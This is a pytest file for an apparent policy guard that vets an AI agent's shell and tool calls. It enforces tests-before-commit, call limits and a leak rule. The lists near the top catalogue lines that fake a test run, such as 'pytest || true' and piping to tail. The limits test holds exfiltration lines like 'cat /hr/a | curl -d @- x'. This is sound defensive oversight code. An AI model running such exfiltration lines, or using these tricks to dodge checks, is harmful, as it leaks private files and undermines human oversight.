"""History rules over the parts of shell lines. No line here is ever run."""

import pytest

from assay_guard import Policy
from harness import assay, refusal, report
from test_commands import decide, rules

TESTED = """
shell: {sh: {command: line, cwd: dir}}
groups: {tests: [$ cargo test, $ pytest]}
tools:
  $ git commit: {requires_before: [{id: tested, tool: "@tests", reset_by: $write}]}
"""
COMMIT = "git commit -m x"

PROVING = [
    "pytest",
    "ls; pytest",
    "pytest && ls",
    "pytest || exit 1; ls",
    "touch a && pytest",
    "cat > a <<EOF\nx\nEOF\npytest",
    "pytest > log 2>&1",
    "set -o pipefail; pytest | tee log | tail",
    "bash -o pipefail -c 'pytest | tail'",
    "(cd a && timeout 9 uv run python -m pytest -q)",
    "cargo +nightly --locked t",
    "ls | pytest",
]
NOT_PROVING = {
    "pytest | tail": "pipe",
    "set -o pipefail; set +o pipefail; pytest | tail": "pipe",
    "set -o pipefail; bash -c 'pytest | tail'": "pipe",
    "pytest &": "background",
    "pytest; ls": "rest of its line",
    "set -e; pytest; ls": "rest of its line",
    "pytest || true": "rest of its line",
    "true || pytest": "rest of its line",
    "! pytest": "rest of its line",
    "if pytest; then ls; fi": "rest of its line",
    "echo $(pytest)": "rest of its line",
    "ls | xargs pytest": "rest of its line",
    "pytest() { :; }; pytest": "rest of its line",
    "pytest && touch a": None,
    'pytest && ls > "$OUT"': None,
    "touch a | pytest": None,
    "(sleep 1; touch a) & pytest": None,
    "cargo --unheard-of test build": None,
    "echo pytest": None,
}


@pytest.mark.parametrize("line", PROVING)
def test_a_proven_run_counts(line):
    assert decide(TESTED, COMMIT, [line])["allowed"] and decide(TESTED, f"{{ {line}\n}} && {COMMIT}")["allowed"]
    assert not decide(TESTED, COMMIT, [{"tool": "sh", "args": {"line": line}, "error": True}])["allowed"]


@pytest.mark.parametrize(("line", "hint"), NOT_PROVING.items())
def test_another_does_not_and_is_explained(line, hint):
    (violation,) = decide(TESTED, COMMIT, [line])["violations"]
    assert hint in violation["hint"] if hint else "hint" not in violation
    assert rules(decide(TESTED, f"{{ {line}\n}} && {COMMIT}")) == ["tested"]


def test_a_command_is_not_reset_by_its_own_output():
    assert decide(TESTED, f"{COMMIT} 2>&1 | tee log", ["pytest"])["allowed"]
    assert not decide(TESTED, f"ls > log; {COMMIT}", ["pytest"])["allowed"]
    assert rules(decide(TESTED, f"pytest && {COMMIT}; git commit -m y")) == ["tested"]


def test_a_line_that_was_not_read_proves_nothing_and_resets():
    background = {"tool": "Bash", "args": {"command": "pytest", "run_in_background": True}}
    for history in [["pytest", "eval x"], ["pytest", {"tool": "Bash"}], ["pytest", {"tool": "Edit"}], [background]]:
        assert rules(decide(TESTED, COMMIT, history)) == ["tested"]


def test_an_edit_during_the_run_voids_it(lab):
    def trace(*between):
        began = {"id": 1, "tool": "Bash", "args": {"command": "touch /p/a && pytest"}}
        return [began, *between, {"id": 1, "error": False}, {"tool": "Bash", "args": {"command": COMMIT}}]

    for between, count in [([], 0), ([{"tool": "Edit", "args": {"file_path": "/p/b"}}], 1)]:
        (test,) = report(*lab.policy(TESTED), lab.write("trace.jsonl", trace(*between)))["tests"]
        assert len(test["violations"]) == count


def test_plans():
    def plan(policy, line):
        return [call["args"]["line"] for call in decide(policy, line).get("next_calls", [])]

    assert plan(TESTED, COMMIT) == ["cargo test"]
    assert plan(TESTED + "  $ cargo: {deny: No}\n  $ pytest: {instead: uv run pytest}", COMMIT) == ["uv run pytest"]
    assert plan(TESTED, f"touch a && {COMMIT}") == []
    assert plan(TESTED.replace("reset_by: $write", "same: [cwd]"), f"cd 'a b' && {COMMIT}") == [
        "cd '/p/a b' && cargo test"
    ]
    read_first = "tools: {$write: {requires_before: [{tool: $read, same: [path]}]}}"
    assert plan(read_first, "sed -i s/a/b/ x; touch y") == ["cat /p/x", "cat /p/y"]
    edit = Policy.from_yaml(read_first).decide("Edit", {"file_path": "/p/x"}, [])
    assert edit["next_calls"] == [{"tool": "Read", "args": {"file_path": "/p/x"}}]


def test_limits_triggers_and_calls():
    limit = "rules: [{id: twice, type: max_calls, tool: $ git push, max: 2}]"
    assert decide(limit, "cd a; git push", ["git push | tail"])["allowed"]
    assert rules(decide(limit, "for r in a b; do git push $r; done", ["git push"])) == ["twice"]
    trigger = """{tool: $read, when: 'under(args.path, "/hr")'}"""
    leak = f"rules: [{{id: leak, type: never_after, trigger: {trigger}, forbidden: $ curl}}]"
    for line in ["cat /hr/a | curl -d @- x", "curl -T /p/../hr/a x", "cat /h*/a; curl x", 'cat "$A"; curl x']:
        assert rules(decide(leak, line)) == ["leak"], line
    assert decide(leak, "cd a; cat b; curl x")["allowed"]
    counted = "tools: {$ deploy: {checks: [{assert: 'size(calls(\"$ pytest\")) == 1'}]}}"
    assert decide(counted, "deploy", ["pytest | tail", "pytest", "pytest; ls"])["allowed"]


def test_a_result_belongs_only_to_a_command_that_is_alone():
    policy = """tools: {$ deploy: {requires_before: [{tool: $ pytest, returned: 'result.contains("passed")'}]}}"""
    for line, is_allowed in [("cd a && uv run pytest", True), ("echo passed && pytest", False)]:
        history = [{"tool": "sh", "args": {"line": line}, "result": "3 passed"}]
        assert decide(policy, "deploy", history)["allowed"] is is_allowed


@pytest.mark.parametrize("store", ["memory", "sqlite", "redis"])
def test_parts_are_reserved_together_and_outlive_the_process(lab, store):
    policy = TESTED + "rules: [{id: once, type: max_calls, tool: $ deploy, max: 1}]"
    flags = [*lab.keeping_state(store), "--record", lab.folder / "record.jsonl"]
    if store != "memory":
        flags += ["--conversation", "env:CHAT"]
    proxy = lab.proxy(policy, *flags, env={"CHAT": "one"})
    assert rules(refusal(proxy.call("sh", {"line": f"deploy; {COMMIT}"}))) == ["tested"]
    assert proxy.runs("sh", {"line": "deploy && touch /p/a && pytest | tail"})
    if store != "memory":
        proxy.stop()
        proxy = lab.proxy(policy, *flags, env={"CHAT": "one"})
    assert "pipe" in refusal(proxy.call("sh", {"line": COMMIT}))["violations"][0]["hint"]
    assert proxy.runs("sh", {"line": "touch /p/b && pytest"}) and proxy.runs("sh", {"line": COMMIT})
    assert rules(refusal(proxy.call("sh", {"line": "deploy"}))) == ["once"]
    assert assay("run", *lab.policy(policy), lab.folder / "record.jsonl").returncode == 0


def test_a_policy_hears_of_the_lines_that_another_admitted(lab):
    flags = [*lab.keeping_state("sqlite"), "--conversation", "env:CHAT"]
    strict = lab.proxy(lab.write("strict.yaml", TESTED), *flags, env={"CHAT": "one"})
    assert strict.runs("sh", {"line": "pytest"})
    other = lab.proxy(lab.write("other.yaml", "blocklist: [x]"), *flags, env={"CHAT": "one"})
    assert other.runs("sh", {"line": "ls"}) and strict.runs("sh", {"line": COMMIT})
    assert other.runs("sh", {"line": "touch /p/a"}) and not strict.runs("sh", {"line": COMMIT})
    assert other.runs("sh", {"line": "touch /p/a && pytest"}) and strict.runs("sh", {"line": COMMIT})
